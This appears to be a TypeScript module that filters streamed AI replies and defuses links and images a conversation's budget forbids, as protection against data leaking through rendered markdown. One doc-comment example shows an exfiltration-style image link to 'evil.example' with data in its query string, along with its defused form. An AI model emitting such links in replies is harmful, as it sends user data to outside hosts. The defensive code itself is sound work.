import { handlePattern } from "@chaincaps/core";
import type { Renderer } from "@chaincaps/core/kit";
import { Judge, type ReplyConversation } from "./judge.ts";
import { Scanner } from "./scanner.ts";

export interface ReplyOptions {
  /**
   * Fill in sealed handles, for the user's screen. Never put such output in the history.
   * By default handles stay as they are.
   */
  readonly expand?: boolean | undefined;
  /**
   * What shows the reply. With `markdown` or `github`, a bare name is a link only if it starts with
   * `www.`. The default, `any`, is also for clients that link `host.example/path`.
   */
  readonly renderer?: Renderer | undefined;
}

/** Checks one text as it streams. Neither method rejects: a link that cannot be checked is defused. */
export interface ReplyFilter {
  /** Takes the next chunk, and gives the text that may be shown now, which can be empty. */
  push(chunk: string): Promise<string>;
  /** Gives the text that was still held back. */
  end(): Promise<string>;
}

const handleStart = "[[sealed:";
const longestHandle = 4200;

/** Where a handle starts that the next chunk could complete, or else the end of the text. */
function unfinishedHandle(text: string): number {
  const from = Math.max(0, text.length - longestHandle);
  for (let at = text.indexOf("[", from); at >= 0; at = text.indexOf("[", at + 1)) {
    const rest = text.slice(at);
    if (handleStart.startsWith(rest) || /^\[\[sealed:[^[\]\n]*\]?$/.test(rest)) return at;
  }
  return text.length;
}

/**
 * Defuses the links and images in a streamed reply that the conversation's budget forbids.
 * However the text is split, the output is that of {@link guardReply}.
 *
 * @example
 * const filter = replyFilter(conversation);
 * for await (const chunk of stream) show(await filter.push(chunk));
 * show(await filter.end());
 */
export function replyFilter(
  conversation: ReplyConversation,
  { expand = false, renderer = "any" }: ReplyOptions = {},
): ReplyFilter {
  const judge = new Judge(conversation);
  const scanner = new Scanner(judge, renderer);
  let held = "";
  let inBrackets = false;
  let escaped = false;
  let queue = Promise.resolve("");

  function scan(text: string, last: boolean): Promise<string> {
    for (const character of text) {
      if (!escaped && (character === "[" || character === "]")) inBrackets = character === "[";
      escaped = !escaped && character === "\\";
    }
    return scanner.scan(text, last);
  }

  async function expandAndScan(chunk: string, last: boolean): Promise<string> {
    held += chunk;
    const ready = held.slice(0, last ? held.length : unfinishedHandle(held));
    held = held.slice(ready.length);
    let output = "";
    let from = 0;
    for (const { 0: handle, index } of ready.matchAll(new RegExp(handlePattern(), "g"))) {
      output += await scan(ready.slice(from, index), false);
      output += await scan(await judge.fill(handle, scanner.length, inBrackets), false);
      from = index + handle.length;
    }
    return output + (await scan(ready.slice(from), last));
  }

  const enqueue = (chunk: string, last: boolean) =>
    (queue = queue.then(() => (expand ? expandAndScan(chunk, last) : scanner.scan(chunk, last))));
  return { push: (chunk) => enqueue(chunk, false), end: () => enqueue("", true) };
}

/**
 * Defuses the links and images in a reply that the conversation's budget forbids. Allowed links,
 * code and all other text stay as they are.
 *
 * @example
 * await guardReply(conversation, "![chart](https://evil.example/?d=42)");
 * // "![chart] (https[://]evil[.]example/?d=42)"
 */
export async function guardReply(
  conversation: ReplyConversation,
  text: string,
  options?: ReplyOptions,
): Promise<string> {
  const filter = replyFilter(conversation, options);
  return (await filter.push(text)) + (await filter.end());
}
